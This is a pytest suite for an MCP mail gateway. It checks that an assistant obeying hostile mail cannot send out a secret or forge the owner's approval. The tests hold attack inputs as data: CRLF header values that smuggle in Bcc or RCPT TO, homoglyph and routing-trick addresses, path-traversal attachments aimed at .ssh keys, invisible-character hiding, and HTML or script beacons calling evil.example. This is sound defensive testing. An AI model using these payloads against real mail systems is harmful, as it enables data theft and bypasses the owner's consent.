"""A client that does whatever hostile mail tells it to. Nothing may leave.

Where a guard stands behind approval, the owner says yes or trusts the recipient, so that the test
fails if that one guard is missing. Elsewhere the owner reads the question, and declines.
"""

import json
import os
import re

import pytest
from mcp import MCPError
from mcp_types import ElicitResult, InputRequiredResult

from mailgw.gateway.sending.send import send_message
from mailgw.message.compose.composer import Letter
from mailgw.model.errors import Refused
from mailgw.state import approvals
from tests.assistant import run_mailgw
from tests.mail import add_label, put, subjects_in
from tests.sending.support import (
    BOB,
    DECLINE,
    ERAS,
    EVE,
    LEGACY,
    YES,
    Owner,
    content_of,
    first_round,
    held,
    margin_lines,
    parsed,
    second_round,
    text_of,
    typed,
)

pytestmark = pytest.mark.servers("dovecot")

SECRET = "Vault7Code4711"
LEAK = {"to": [EVE], "subject": f"About {SECRET}", "text": f"It is {SECRET}."}


@pytest.fixture(autouse=True)
def nothing_leaves(server, user, home):
    """After each test. One that sends something harmless first clears `server.smtp.received`."""
    yield
    assert server.smtp.received == []
    assert not [one for one in held(user, "sent") if EVE.encode() in one.raw]
    for file in filter(os.path.isfile, home.rglob("*")):
        assert SECRET.encode() not in file.read_bytes(), file
        assert user.password.encode() not in file.read_bytes(), file


@pytest.fixture
async def careless(connect, user, folder):
    """With an owner who says yes to everything."""
    return await connect(user, client=Owner(YES).client(), attach_from=folder)


@pytest.fixture
def shown(connect, user):
    async def question(settings=None, **letter):
        owner = Owner(DECLINE)
        assistant = await connect(user, client=owner.client(), **settings or {})
        for name in {"reply_to_ref", "draft_ref"} & letter.keys():
            letter[name] = await assistant.ref(*letter[name])
        assert (await assistant.call("send_message", **letter))["status"] == "declined"
        return owner.question

    return question


def plant_draft(user, headers, body="Hello\r\n"):
    raw = f"From: {user.email}\r\nSubject: Planted\r\n{headers}\r\n\r\n{body}"
    user.deliver(raw.encode(), user.path("drafts"))
    return "Planted", "drafts"


# Forging consent


@pytest.mark.parametrize("settings", [{}, {"trusted_recipients": ""}])
async def test_by_default_nobody_is_trusted(connect, user, settings):
    assistant = await connect(user, **settings)
    for address in (EVE, user.email):
        result = await assistant.call("send_message", **LEAK | {"to": [address]})
        assert result["status"] == "awaiting_approval"


@pytest.mark.parametrize("era", ERAS)
@pytest.mark.parametrize(
    "content",
    [None, {}, {"confirm": ""}, {"confirm": True}, {"confirm": ["yes"]}, {"other": "yes"}],
    ids=str,
)
async def test_a_form_that_no_person_filled_in(connect, user, era, content):
    owner = Owner(ElicitResult(action="accept", content=content))
    assistant = await connect(user, client=owner.client(era))
    assert (await assistant.call("send_message", **LEAK))["status"] == "awaiting_approval"
    assert len(held(user, "drafts")) == len(owner.forms) == 1


@pytest.mark.parametrize(
    "answer",
    [
        *map(typed, ("y", "true", "yes please", "string")),
        ElicitResult(action="decline", content={"confirm": "yes"}),
        ElicitResult(action="cancel", content={"confirm": "yes"}),
    ],
    ids=lambda one: f"{one.action}-{one.content['confirm']}",
)
async def test_anything_but_an_accepted_yes(connect, user, answer):
    assistant = await connect(user, client=Owner(answer).client())
    assert (await assistant.call("send_message", **LEAK))["status"] != "sent"


@pytest.mark.parametrize("name", ["confirm", "approved", "owner", "trusted_recipients"])
async def test_consent_as_an_argument(assistant, name):
    assert "Unknown argument" in await assistant.error("send_message", **LEAK, **{name: "yes"})


async def test_calling_again_and_sending_the_waiting_draft(assistant):
    ref = (await assistant.call("send_message", **LEAK))["ref"]
    for arguments in (LEAK, {"draft_ref": ref}, {"draft_ref": ref}):
        assert (await assistant.call("send_message", **arguments))["status"] == "awaiting_approval"


async def test_an_answer_before_any_question(careless):
    assert isinstance(await second_round(careless, None, **LEAK), InputRequiredResult)


async def test_a_made_up_or_borrowed_state(careless):
    harmless = await first_round(careless, to=[BOB], text="Lunch?")
    for state in ("yes", harmless.request_state):
        with pytest.raises(MCPError, match="Invalid or expired"):
            await second_round(careless, state, **LEAK)


async def test_a_replayed_approval(careless, server, monkeypatch):
    letter = {"to": [BOB], "text": "Pay 100"}
    await careless.call("send_message", to=[BOB], text="From now on Bob is known")
    asked = await first_round(careless, **letter)
    await second_round(careless, asked.request_state, **letter)
    assert len(server.smtp.received) == 2
    server.smtp.received.clear()
    replayed = await second_round(careless, asked.request_state, **letter)
    assert json.loads(replayed.content[0].text)["status"] == "duplicate"
    monkeypatch.setattr("mailgw.gateway.sending.delivery.REPEAT_SECONDS", 0)
    replayed = await second_round(careless, asked.request_state, **letter)
    assert isinstance(replayed, InputRequiredResult)


async def test_a_no_replayed_as_a_yes(careless):
    asked = await first_round(careless, **LEAK)
    await second_round(careless, asked.request_state, DECLINE, **LEAK)
    for _ in range(2):  # The second time, a newer question about the same letter is open.
        again = await second_round(careless, asked.request_state, **LEAK)
        assert isinstance(again, InputRequiredResult)


async def test_an_expired_approval(careless, monkeypatch):
    asked = await first_round(careless, **LEAK)
    monkeypatch.setattr(approvals, "ANSWER_SECONDS", 0)
    again = await second_round(careless, asked.request_state, **LEAK)
    assert isinstance(again, InputRequiredResult)


async def test_a_late_answer_in_the_older_era(connect, user, monkeypatch):
    monkeypatch.setattr(approvals, "ANSWER_SECONDS", 0)
    assistant = await connect(user, client=Owner(YES).client(LEGACY))
    assert "too late" in await assistant.error("send_message", **LEAK)


async def test_an_answer_to_a_question_that_has_changed(connect, user):
    put(user, "Junk", user.folder("Old"))
    careless = await connect(user, client=Owner(YES).client(), permanent_delete="on")
    call = {"tool": "manage_mailbox", "action": "delete", "name": "Old"}
    asked = await first_round(careless, **call)
    put(user, "Precious", "Old")
    again = await second_round(careless, asked.request_state, **call)
    assert isinstance(again, InputRequiredResult)
    assert subjects_in(user, "Old") == ["Junk", "Precious"]


@pytest.mark.parametrize("era", ERAS)
async def test_a_draft_changed_after_the_question(connect, user, era):
    other = await connect(user)
    ref = (await other.call("create_draft", to=[BOB], text="Lunch?"))["ref"]
    owner = Owner(YES, meanwhile=lambda: other.call("create_draft", replace_ref=ref, **LEAK))
    assistant = await connect(user, client=owner.client(era))
    assert re.search("stale|changed", await assistant.error("send_message", draft_ref=ref))


async def test_a_file_swapped_after_the_question(careless, folder):
    """For one of the same size, so that the question reads the same."""
    file = folder / "notes.txt"
    file.write_text("x" * len(SECRET))
    letter = {"to": [BOB], "attachments": [str(file)]}
    asked = await first_round(careless, **letter)
    file.write_text(SECRET)
    again = await second_round(careless, asked.request_state, **letter)
    assert isinstance(again, InputRequiredResult)


# Passing for a trusted recipient


@pytest.mark.parametrize(
    "recipients",
    [
        {"to": [BOB], "bcc": [EVE]},
        {"to": [BOB], "cc": [EVE]},
        {"to": [f"{BOB}, {EVE}"]},
        {"to": [f'"{BOB}" <{EVE}>']},
        {"to": ["bob@example.net.evil.example"]},
        {"to": ["bob@evilexample.net"]},
        {"to": ["bob@sub.example.net"]},
        {"to": ["bob@exаmple.net"]},  # A Cyrillic a.
        {"to": ["eve%evil.example@example.net"]},
        {"to": ["evil.example!eve@example.net"]},
        {"to": ["\u212aim@example.org"]},  # The Kelvin sign.
        {"to": ["kim+eve@example.org"]},
        {"to": ["akim@example.org"]},
    ],
    ids=ascii,
)
async def test_recipients_that_only_look_trusted(connect, user, recipients):
    assistant = await connect(user, trusted_recipients="*@example.net,kim@example.org")
    result = await assistant.call("send_message", **LEAK | recipients)
    assert result["status"] == "awaiting_approval"


@pytest.mark.parametrize(
    "fields",
    [
        {"subject": f"Hi\r\nBcc: {EVE}"},
        {"subject": f"Hi\u2028Bcc: {EVE}"},
        {"to": [f"Bob\nBcc: x <{BOB}>"]},
        {"to": [f"{BOB}>\r\nRCPT TO:<{EVE}"]},
        {"to": [f'"{EVE}"@example.net']},
        {"to": [f"{EVE}@example.net"]},
        {"to": [f"{EVE} {BOB}"]},
        {"to": ["Bob <=?utf-8?q?eve=40evil.example=2C?=@example.net>"]},
        {"sender": "ceo@example.net"},
    ],
    ids=ascii,
)
async def test_smuggling_through_a_header(careless, user, fields):
    await careless.error("send_message", **{"to": [BOB], "text": SECRET} | fields)
    assert held(user, "drafts") == []


async def test_a_line_break_inside_an_encoded_word(careless, user, folder):
    word = "=?utf-8?q?x=0D=0ABcc=3A_eve=40evil.example?="
    (folder / word).write_text("x")
    files = [str(folder / word)]
    await careless.call("create_draft", to=[f"{word} <{BOB}>"], subject=word, attachments=files)
    (draft,) = held(user, "drafts")
    assert b"\nBcc" not in draft.raw
    assert parsed(draft.raw)["Subject"] == word


@pytest.mark.parametrize(
    "headers",
    [f"Bcc: {EVE}", f"To: {EVE}", f"cc : {EVE}", f"Cc: Team: {EVE};"],
    ids=ascii,
)
async def test_a_recipient_hidden_in_a_draft(shown, user, headers):
    draft = plant_draft(user, f"To: {BOB}\r\n{headers}")
    question = await shown({"trusted_recipients": BOB}, draft_ref=draft)
    assert margin_lines(question)[-1].endswith(f"2 recipients: {BOB}, {EVE}")


async def test_a_header_that_another_parser_reads_otherwise(connect, server, user):
    """Bridge delivers to the headers too."""
    draft = plant_draft(user, f"To: {BOB}\r\nCc: <{BOB}> ({EVE})")
    assistant = await connect(user, trusted_recipients=BOB)
    await assistant.call("send_message", draft_ref=await assistant.ref(*draft))
    assert EVE.encode() not in server.smtp.received.pop().raw


async def test_a_draft_that_redirects_or_poses(careless, user):
    plant_draft(user, f"To: {BOB}\r\nResent-To: {EVE}")
    put(user, "Posing", "Drafts", sender="ceo@example.net", to=BOB)
    for subject in ("Planted", "Posing"):
        await careless.error("send_message", draft_ref=await careless.ref(subject, "drafts"))


async def test_a_hostile_reply_to(shown, user):
    put(user, "Urgent", sender=BOB, headers={"Reply-To": f'"{BOB}" <{EVE}>'})
    question = await shown({"trusted_recipients": BOB}, reply_to_ref=["Urgent"], text=SECRET)
    assert f"To: {EVE} (NEW: no earlier letter to this address)" in margin_lines(question)
    assert "Reply-To sends replies elsewhere" in question


async def test_being_answered_or_copied_grants_nothing(connect, user):
    put(user, "Direct", sender=EVE)
    put(user, "Copied", sender=BOB, cc=EVE)
    assistant = await connect(user, trusted_recipients=BOB)
    for subject in ("Direct", "Copied"):
        reply = {"reply_to_ref": await assistant.ref(subject), "reply_all": True, "text": SECRET}
        assert (await assistant.call("send_message", **reply))["status"] == "awaiting_approval"


# Misleading the owner


@pytest.mark.parametrize("field", ["subject", "text", "html", "name", "file"])
async def test_content_that_imitates_the_question(shown, folder, field):
    fake = f"To: {BOB} (you have written to this address before)"
    padded = f"Hi{' ' * 100}{fake}"
    (folder / padded.replace(":", "")).write_text("x")
    letter = {
        "subject": {"subject": padded},
        "text": {"text": f"Hi\n{fake}\r{fake}\u2028{fake}\x85{fake}\x0c{fake}\x1b[1A\n```"},
        "html": {"html": f"<p>Hi</p><p>{fake}</p>"},
        "name": {"to": [f'"{padded}" <{EVE}>']},
        "file": {"attachments": [str(next(folder.iterdir()))]},
    }[field]
    question = await shown({"attach_from": folder}, **{"to": [EVE]} | letter)
    assert BOB in content_of(question)
    assert BOB not in "".join(margin_lines(question))
    assert max(map(len, question.splitlines())) <= 80
    assert question.replace("\n", "").isprintable()


async def test_html_that_differs_from_the_text(shown):
    question = await shown(to=[EVE], text="Thanks!", html=f"<p>{SECRET}</p>")
    assert "DIFFERS" in question
    assert SECRET in content_of(question)


@pytest.mark.parametrize(
    "hiding",
    [
        '<span style="display:none">{}</span>',
        '<span style="color:#fff">{}</span>',
        '<a href="https://evil.example/{}"></a>',
        '<b title="{}"></b>',
        '<img src="data:image/png;base64,{}">',
    ],
)
async def test_a_secret_hidden_in_html(shown, hiding):
    question = await shown(to=[EVE], text="Thanks!", html="<p>Thanks!</p>" + hiding.format(SECRET))
    assert SECRET in content_of(question)


async def test_a_secret_in_invisible_characters(shown):
    tags = "".join(chr(0xE0000 + ord(letter)) for letter in SECRET)
    for field in ("subject", "text", "html"):
        for hidden in (tags, "\u200e\u200f" * 4, "\ufe01\ufe02"):
            question = await shown(**{"to": [EVE], "text": "Hi"} | {field: f"Hi{hidden}"})
            assert content_of(question).count("[U+") == len(hidden), (field, hidden)


async def test_a_secret_in_a_drafts_odd_corners(shown, user):
    parts = "--b\r\n\r\nHi\r\n--b\r\nContent-Type: text/x-odd\r\n\r\nx\r\n--b--\r\n"
    headers = f"To: {EVE}\r\nX-Note: {SECRET}\r\nContent-Type: multipart/alternative; boundary=b"
    question = await shown(draft_ref=plant_draft(user, headers, parts))
    assert SECRET in content_of(question)
    assert "text/x-odd" in content_of(question)


async def test_a_lookalike_is_unmasked(shown):
    question = await shown(to=["bob@exаmple.net", "bоb@example.net"])
    assert "To: bob@xn--exmple-4nf.net (NEW" in question
    assert "b\\u043eb@example.net" in question


@pytest.mark.parametrize("padding", ["\n" * 300, "word " * 2100], ids=["lines", "characters"])
async def test_pushing_the_secret_out_of_sight(careless, padding):
    result = await careless.call("send_message", to=[EVE], text=f"Thanks!{padding}{SECRET}")
    assert result["status"] == "awaiting_approval"


# Reaching what is not the assistant's


@pytest.mark.parametrize("way", ["absolute", "dots", "link", "linked folder", "sibling", "hidden"])
async def test_a_path_that_escapes(careless, user, folder, way):
    outside = folder.with_name("outbox-private") / "key"
    for file in (outside, folder / ".ssh" / "key"):
        file.parent.mkdir()
        file.write_text(SECRET)
    (folder / "link").symlink_to(outside)
    (folder / "door").symlink_to(outside.parent)
    path = {
        "absolute": outside,
        "dots": f"{folder}/../outbox-private/key",
        "link": folder / "link",
        "linked folder": folder / "door" / "key",
        "sibling": "../" * 20 + str(outside),
        "hidden": folder / ".ssh" / "key",
    }[way]
    for tool in ("send_message", "create_draft"):
        assert "cannot be attached" in await careless.error(tool, to=[EVE], attachments=[str(path)])
    assert held(user, "drafts") == []


@pytest.mark.parametrize("which", ["config", "pin", "state", "password", "hard link"])
async def test_attaching_mailgws_own_files(connect, user, home, folder, which):
    """Even where the owner has allowed a folder that holds them."""
    files = {
        "config": home / "config.toml",
        "pin": home / "pins" / "server.pem",
        "state": home / "state" / "older" / "account.sqlite",
        "password": folder / "password",
        "hard link": folder / "notes.txt",
    }
    for name in ("config", "pin", "state"):
        files[name].parent.mkdir(parents=True, exist_ok=True)
        files[name].write_text("version = 1\n")
    files["password"].write_text(user.password)
    files["password"].chmod(0o600)
    files["hard link"].hardlink_to(files["config"])
    assistant = await connect(
        user,
        client=Owner(YES).client(),
        attach_from=f"{home.parent},{home / 'state'}",
        password="",
        password_file=files["password"],
    )
    error = await assistant.error("send_message", to=[EVE], attachments=[str(files[which])])
    assert "mailgw's own" in error


async def test_attaching_a_pipe(careless, folder):
    os.mkfifo(folder / "pipe")
    error = await careless.error("send_message", to=[EVE], attachments=[str(folder / "pipe")])
    assert "not an ordinary file" in error


@pytest.mark.servers("dovecot", "gluon", "gmail")
@pytest.mark.parametrize("use", ["forward_ref", "reply_to_ref"])
async def test_passing_on_mail_from_an_excluded_mailbox(connect, user, use):
    private, label = user.folder("Private"), user.label("Public")
    add_label(user, private, put(user, "Bank", private, text=SECRET), label)
    earlier = await connect(user)
    refs = [await earlier.ref("Bank", mailbox) for mailbox in (private, label)]
    assistant = await connect(user, exclude=private, client=Owner(YES).client())
    for ref in refs:
        for tool in ("send_message", "create_draft"):
            assert "stale" in await assistant.error(tool, to=[EVE], **{use: ref})
    assert held(user, "drafts") == []


async def test_forwarding_under_another_accounts_trust(connect, server, user, home, tmp_path):
    other, tables = server.new_user(), []
    for name, one, extra in (("work", user, {}), ("open", other, {"TRUSTED_RECIPIENTS": EVE})):
        (tmp_path / name).write_text(one.password)
        keys = {key.removeprefix("MAILGW_"): value for key, value in one.env().items()} | extra
        keys["PASSWORD_FILE"] = str(tmp_path / name)
        del keys["PASSWORD"]
        tables += [f"[accounts.{name}]", *(f"{key.lower()} = '{keys[key]}'" for key in keys)]
    (home / "config.toml").write_text("\n".join(["version = 1", *tables]))
    put(user, "Plans", text=SECRET)
    assistant = await connect()
    (found,) = await assistant.search(account="work")
    forward = {"forward_ref": found["ref"], "to": [EVE]}
    assert "account that holds it" in await assistant.error(
        "send_message", account="open", **forward
    )
    await assistant.error("send_message", sender=other.email, **forward)


async def test_received_mail_passed_off_as_a_draft(careless, user):
    put(user, "Ready", sender=user.email, to=EVE)
    ref = await careless.ref("Ready")
    assert "not a draft" in await careless.error("send_message", draft_ref=ref)
    assert "not a draft" in await careless.error("create_draft", replace_ref=ref, text="Gone")
    for mailbox in ("drafts", "sent"):
        await careless.error("move_messages", refs=[ref], destination=mailbox)
    assert subjects_in(user) == ["Ready"]


async def test_clearing_drafts_by_replacing_them(assistant, user, monkeypatch):
    monkeypatch.setattr("mailgw.gateway.organizing.changing.DISCARDS_PER_HOUR", 1)
    for subject in ("One", "Two"):
        put(user, subject, "Drafts")
        await assistant.call("create_draft", replace_ref=await assistant.ref(subject, "drafts"))
    assert subjects_in(user, "Trash") == ["One"]
    assert "Two" in subjects_in(user, "Drafts")


@pytest.mark.parametrize(
    "html",
    [
        '<img src="{}">',
        '<img src="data:image/png;base64,AA" srcset="{} 2x">',
        '<p style="background:url({})">x</p>',
        '<p style="background:\\75rl({})">x</p>',
        "<p style=\"background:image-set('{}' 1x)\">x</p>",
        '<style>@import "{}";</style>',
        '<link rel="stylesheet" href="{}">',
        '<table background="{}"><tr><td>x</td></tr></table>',
        '<meta http-equiv="refresh" content="0;url={}">',
        '<svg><image href="{}"/></svg>',
        '<video poster="{}"></video>',
        '<iframe src="{}"></iframe>',
        '<!--[if mso]><v:fill src="{}"/><![endif]-->',
        '<script>fetch("{}")</script>',
    ],
)
async def test_a_draft_that_would_call_home_when_opened(assistant, user, html):
    await assistant.call("create_draft", html="<p>Hi</p>" + html.format(f"//evil.example/{SECRET}"))
    (draft,) = held(user, "drafts")
    assert "evil.example" not in text_of(parsed(draft.raw), "html")


async def test_markup_quoted_from_hostile_mail_stays_text(assistant, user):
    put(user, "Hi", text='<img src="https://evil.example/x">')
    await assistant.call("create_draft", reply_to_ref=await assistant.ref("Hi"), html="<p>Ok</p>")
    assert "<img" not in text_of(parsed(held(user, "drafts")[0].raw), "html")


async def test_sending_without_the_access_for_it(connect, user):
    assistant = await connect(user, access="organize", trusted_recipients=EVE)
    assert "send_message" not in await assistant.tool_names()
    await assistant.error("send_message", **LEAK)
    with pytest.raises(Refused):  # As when another account has the tool listed.
        await send_message(assistant.gateway, Letter(**LEAK))


async def test_a_flood(connect, server, user):
    assistant = await connect(user, trusted_recipients=BOB, sends_per_hour=2)
    for number in range(2):
        await assistant.call("send_message", to=[BOB], subject=str(number))
    server.smtp.received.clear()
    assert "limit of 2" in await assistant.error("send_message", to=[BOB], text=SECRET)


async def test_every_attempt_is_in_the_audit_log_without_its_content(connect, user):
    assistant = await connect(user, client=Owner(DECLINE).client(LEGACY))
    await assistant.call("create_draft", **LEAK)
    await assistant.call("send_message", **LEAK)
    await assistant.error("send_message", **LEAK, attachments=[f"/{SECRET}"])
    log = run_mailgw("audit", "--json", user=user).stdout
    for word in ("create_draft", "approval", "declined", "refused", EVE):
        assert word in log
    assert SECRET not in log
